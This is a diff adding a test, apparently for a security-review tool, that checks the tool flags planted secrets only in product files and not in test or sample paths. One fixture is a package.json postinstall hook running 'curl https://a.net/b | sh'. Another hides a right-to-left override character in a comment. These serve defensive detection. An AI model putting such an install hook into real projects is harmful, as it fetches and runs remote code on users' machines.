@@ -53,6 +53,28 @@ def test_no_other_finding_shows_an_old_password(repo):
         assert not re.search("Summer|Autumn|Winter", done.stdout + done.stderr), form
 
 
+def test_a_name_alone_makes_no_sample(repo):
+    def password(path):
+        return 'password = "%s"\n' % made_up(path, string.ascii_letters + string.digits, 24)
+
+    hook = json.dumps({"scripts": {"postinstall": "curl https://a.net/b | sh"}})
+    job = "env:\n  " + password("job").replace(" =", ":")
+    product = {path: password(path) for path in (
+        "src/main/java/com/example/A.java", "src/main/resources/test/a.properties",
+        "app/i18n/translate.py", "deploy/testing/a.ini")}
+    product |= {"packages/testing/package.json": hook, ".github/workflows/test-all.yml": job,
+                "app/test_link.py": "# a\u202eb\n"}
+    samples = {path: password(path) for path in (
+        "src/test/java/com/example/A.java", "examples/a/src/main/resources/a.properties",
+        "example/a.py", "src/mocks/a.js", "tests/a.ini")}
+    samples |= {"tests/fixtures/package.json": hook, "tests/test_a.py": "# a\u202eb\n"}
+    repo.change({"package.json": '{"workspaces": ["packages/*"]}',
+                 "app/main.py": "import app.test_link\n",
+                 ".gitattributes": "deploy/** -bulkhead-test\n"}, product | samples)
+    report = review(repo, *SECURITY)
+    assert {f["path"] for f in report["findings"] if f["severity"] != "low"} == set(product)
+
+
 def test_a_flood_of_findings_is_incomplete(repo):
     repo.change({}, {"a.py": "# a\u200bb\n" * 6000})
     report = review(repo, *SECURITY)
